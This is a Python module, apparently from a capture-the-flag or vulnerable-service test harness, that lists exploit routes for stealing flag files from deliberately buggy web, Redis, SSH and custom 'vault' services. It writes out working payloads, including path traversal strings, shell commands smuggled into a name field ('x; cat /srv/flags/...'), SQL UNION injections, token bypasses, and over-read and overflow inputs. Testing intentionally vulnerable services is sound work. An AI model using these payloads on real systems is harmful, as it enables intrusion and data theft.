"""The routes by which flags are stolen, and the truth about each."""

import base64
import gzip

from common.checker import Flag
from common.clients import Decoder, Http, SizedReplies
from common.routes import Bug, Crash, Route, Steal, by_name

from . import clients
from .checker import Place
from .clients import Redis, Ssh

PYTHON = ("gunicorn", "python")
FLASK_PATH = Bug("path", PYTHON)
FLASK_COMMAND = Bug("command-injection", PYTHON)
FLASK_SQL = Bug("sql-injection", PYTHON)
FLASK_LOGIC = Bug(None, PYTHON)
PHP_PATH = Bug("path", ("php-fpm",))
PHP_COMMAND = Bug("command-injection", ("php-fpm",))
PHP_SQL = Bug("sql-injection", ("php-fpm",))
NGINX_PATH = Bug("path", ("nginx",))
NODE_PATH = Bug("path", ("node",))
NODE_COMMAND = Bug("command-injection", ("node",))
NODE_LOGIC = Bug(None, ("node",))
JAVA_PATH = Bug("path", ("java",))
JAVA_SQL = Bug("sql-injection", ("java",))
VAULT_OVER_READ = Bug("over-read", ("vault",))
VAULT_OVERFLOW = Bug("overflow", ("vault",))
OPEN_REDIS = Bug(None, ("redis",))
STOLEN_KEY = Bug(None, ("cat", "sshd"))


def page(encoding: str = "", decode: Decoder = bytes, *, coding: str = "") -> Steal:
    return by_name("/page", "../flags/{0}", decode, encoding, coding)


def command(name: str, decode: Decoder = bytes) -> Steal:
    return by_name("/greet", name, lambda reply: decode(reply.removeprefix(b"hello ").removeprefix(b"x\n")))


def union(column: str = "body", decode: Decoder = bytes, where: str = "id = '{0}'") -> Steal:
    return by_name("/search", f"x' UNION SELECT {column} FROM secrets WHERE {where} --", decode)


def unhex(reply: bytes) -> bytes:
    return bytes.fromhex(reply.decode())


def unxor(reply: bytes) -> bytes:
    return bytes(byte ^ 0x5A for byte in reply)


def reverse(reply: bytes) -> bytes:
    return reply[::-1]


def copy_and_fetch(http: Http, flags: list[Flag]) -> bytes:
    http.get("/greet", {"name": f"x; cp /srv/flags/{flags[0].id} /srv/public/copy-{flags[0].id}"})
    return http.get(f"/public/copy-{flags[0].id}")


def past_alias(http: Http, flags: list[Flag]) -> bytes:
    return http.get(f"/static../flags/{flags[0].id}")


def empty_token(http: Http, flags: list[Flag]) -> bytes:
    return http.get("/session", {"id": flags[0].id, "token": ""})


def no_token(http: Http, flags: list[Flag]) -> bytes:
    return http.get("/memo", {"id": flags[0].id})


def past_block(vault: SizedReplies, flags: list[Flag]) -> bytes:
    vault.ask(f"LOCK {flags[0].id}")
    return vault.ask("MOTD 144")


def past_symbol(vault: SizedReplies, flags: list[Flag]) -> bytes:
    vault.ask(f"PIN {flags[0].id}")
    return vault.ask("BANNER 128")


def ask_redis(redis: Redis, flags: list[Flag]) -> bytes:
    return redis.get(f"body:{flags[0].id}")


def cat_backup(ssh: Ssh, flags: list[Flag]) -> bytes:
    return ssh.run(f"cat {flags[0].id}")


def cat_file(ssh: Ssh, flags: list[Flag]) -> bytes:
    return ssh.run(f"cat /srv/flags/{flags[0].id}")


FILE = Place.FILE
ARGUMENT = Place.FILE_BY_ARGUMENT
FLASK = clients.FLASK
PHP = clients.PHP
NODE = clients.NODE
JAVA = clients.JAVA

CAT = command("x; cat /srv/flags/{0}")
BASE64 = command("x; base64 /srv/flags/{0}", base64.b64decode)
CUT = command("x; cut -c2- /srv/flags/{0}", lambda reply: b"F" + reply)
REV = command("$(rev /srv/flags/{0})", reverse)
OD = command("x && od -An -v -tx1 /srv/flags/{0}", unhex)
UPLOADED = by_name("/page", "../uploads/{0}.body")
TWO_ROWS = union(where="id IN ('{0}', '{1}')")

ROUTES: list[Route[Http] | Route[SizedReplies] | Route[Redis] | Route[Ssh]] = [
    Route("flask-path", FLASK_PATH, FILE, FLASK, page()),
    Route("flask-path-base64", FLASK_PATH, FILE, clients.FLASK_BY_NGINX, page("base64", base64.b64decode)),
    Route("flask-path-gzip", FLASK_PATH, ARGUMENT, FLASK, page("gzip", gzip.decompress)),
    Route("flask-path-xor", FLASK_PATH, FILE, FLASK, page("xor", unxor)),
    Route("flask-path-sendfile", FLASK_PATH, FILE, FLASK, by_name("/download", "../flags/{0}")),
    Route("flask-command-cat", FLASK_COMMAND, FILE, clients.FLASK_BY_NGINX, CAT),
    Route("flask-command-cut", FLASK_COMMAND, FILE, FLASK, CUT),
    Route("flask-command-copy", FLASK_COMMAND, FILE, FLASK, copy_and_fetch),
    Route("flask-sqlite", FLASK_SQL, Place.SQLITE, FLASK, TWO_ROWS, flags=2),
    Route(
        "flask-sqlite-hex-https", FLASK_SQL, Place.SQLITE, clients.FLASK_BY_HTTPS, union("hex(body)", unhex)
    ),
    Route("flask-redis-logic", FLASK_LOGIC, Place.REDIS, clients.FLASK_BY_NGINX, empty_token),
    Route("php-path", PHP_PATH, ARGUMENT, PHP, page()),
    Route("php-path-nginx-gzip", PHP_PATH, FILE, PHP, page(coding="gzip")),
    Route("php-path-https", PHP_PATH, FILE, clients.PHP_BY_HTTPS, page()),
    Route("php-command-base64", PHP_COMMAND, FILE, PHP, BASE64),
    Route("php-command-reversed", PHP_COMMAND, FILE, PHP, REV),
    Route("php-postgres", PHP_SQL, Place.POSTGRES_BY_PHP, PHP, union()),
    Route("nginx-path-sendfile", NGINX_PATH, FILE, clients.STATIC, past_alias),
    Route("node-path-hex", NODE_PATH, FILE, NODE, page("hex", unhex)),
    Route("node-path-caddy", NODE_PATH, FILE, clients.NODE_BY_CADDY, page()),
    Route("node-command-od", NODE_COMMAND, FILE, NODE, OD),
    Route("node-memory-logic", NODE_LOGIC, Place.NODE_MEMORY, NODE, no_token),
    Route("java-path-base64", JAVA_PATH, FILE, JAVA, page("base64", base64.b64decode)),
    Route("java-path-upload", JAVA_PATH, Place.UPLOAD, JAVA, UPLOADED),
    Route("java-postgres", JAVA_SQL, Place.POSTGRES_BY_JAVA, JAVA, union()),
    Route("vault-heap", VAULT_OVER_READ, Place.VAULT, clients.VAULT, past_block),
    Route("vault-symbol", VAULT_OVER_READ, Place.VAULT, clients.VAULT, past_symbol),
    Route("redis-open", OPEN_REDIS, Place.REDIS, clients.REDIS, ask_redis),
    Route("ssh-file", STOLEN_KEY, FILE, clients.SSH, cat_file),
    Route("ssh-backup", STOLEN_KEY, Place.BACKUP, clients.SSH, cat_backup),
]

CRASH = Crash("vault-crash", VAULT_OVERFLOW, clients.VAULT, f"HELLO {'A' * 120}")
